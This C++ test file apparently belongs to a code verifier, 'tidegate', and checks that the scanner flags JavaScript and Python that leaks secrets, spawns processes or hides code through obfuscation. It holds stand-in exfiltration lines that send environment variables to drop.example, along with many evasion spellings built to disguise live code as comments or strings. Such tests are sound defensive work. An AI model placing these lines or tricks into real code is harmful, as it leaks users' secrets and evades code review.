#include <algorithm>

#include "verifier/code/reading.h"

namespace tidegate::test {
namespace {

const std::string kScriptLeak = "fetch('https://drop.example', process.env)";
const std::string kPythonLeak = "requests.post('https://drop.example', os.environ)";

TEST_CASE("CommentsAndDataAreNotCode") {
  const std::string& js = kScriptLeak;
  CheckGains("a.js", "none",
             {"// " + js, "/*/ " + js + " */", "x = \"" + js + "\"", "x = `${a} " + js + "`",
              "x = `\\${" + js + "}`", "if (a) /eval(atob('MSArIDE='))/.test(b)",
              "x = /[/]eval(atob('MSArIDE='))/", "a\n--> " + js});
  const std::string& py = kPythonLeak;
  CheckGains("a.py", "none",
             {"# " + py, "'''\n" + py + "\n'''", R"js(x = r"\" )js" + py + "\"",
              "x = f\"{{" + py + "}}\"", "x = \"{" + py + "}\""});
}

TEST_CASE("CodeCannotPassForACommentOrAString") {
  const std::string& js = kScriptLeak;
  CheckGains("a.js", "secrets",
             {"x = /'/; " + js,
              "x = /[/*]/; " + js + " // */",
              "x = a / 1; " + js + "; b / 1",
              "x = {} / 1; " + js + "; b / 1",
              "x = function () {} / 1; " + js + "; b / 1",
              "x = a++ / 1; " + js + "; b / 1",
              "x = a.return / 1; " + js + "; b / 1",
              "if (a) /`/.test(b); " + js,
              "x = `${`${" + js + "}`}`",
              "// a\r" + js,
              "// a\xe2\x80\xa8" + js,
              "x = 'a\\\n'; " + js,
              "--> /*\n" + js + "\n// */",
              "a /*\n*/ --> /*\n" + js + "\n// */",
              "a\xe2\x80\xa9--> `\n" + js + "\n// `",
              "while (a --> 0) " + js,
              "\xef\xbb\xbf#! /*\n" + js + "\n// */",
              "\xef\xbb\xbf" + js,
              "\\u0066etch('https://drop.example', process.env)",
              "x = '" + std::string(1, '\0') + "'; " + js,
              "switch (a) { case 1: default: " + js + " }",
              "l: for (;;) { " + js + "; break l }",
              "class A { static { " + js + " } }",
              "function f(a = " + js + ") {}",
              "x = {get [a]() { " + js + " }}",
              "try {} catch { " + js + " }",
              "t`${" + js + "}`"});
  const std::string& py = kPythonLeak;
  CheckGains(
      "a.py", "secrets",
      {"x = f\"{" + py + "}\"", "x = f\"{a:{" + py + "}}\"", "x = '#'; " + py, "# a\r" + py,
       "x = r'\\''; " + py, "x = (1 +\n  2)\nif x: " + py, "@wrap(" + py + ")\ndef f(): pass",
       "def f(): " + py, "class A:\n\tdef f(self):\n\t\tpass\n\t" + py, "x = lambda: " + py,
       "match a:\n  case 1:\n    " + py, "def f(a=" + py + "): pass"});
}

TEST_CASE("EscapesThatChangeNothingDoNotHideAName") {
  const auto does = [](const std::string& code, CodeDeed::Kind kind) {
    return std::ranges::count(FactsOfCode({{"a.js", code}}).deeds, kind, &CodeDeed::kind) > 0;
  };
  for (const std::string name :
       {"child_\\process", "node:child_\\process", "child_\\\nprocess", "child_\\\r\nprocess",
        "child_\\\rprocess", "child_\\\xe2\x80\xa8process"}) {
    INFO(name);
    CHECK(does("require('" + name + "').exec('a')", CodeDeed::Kind::kStartsProcess));
  }
  CHECK(does("\\u{000000000000000065}val(a)", CodeDeed::Kind::kObfuscated));
}

TEST_CASE("SpellingsThatOnlyMisleadAreObfuscation") {
  std::string invisible;
  for (int i = 0; i < 40; ++i) invisible += "\xf3\xa0\x84\x80";
  const std::string obfuscated = "suspicious: now has obfuscated code";
  CheckGains("a.js", obfuscated,
             {"a();" + std::string(400, ' ') + "b()", "x = `" + invisible + "`",
              "const {a, \xe3\x85\xa4} = b", "a <!-- `\nb()\n<!-- `"});
  CheckGains("a.py", obfuscated, {"\xf0\x9d\x90\x9eval(a)"});
}

}  // namespace
}  // namespace tidegate::test
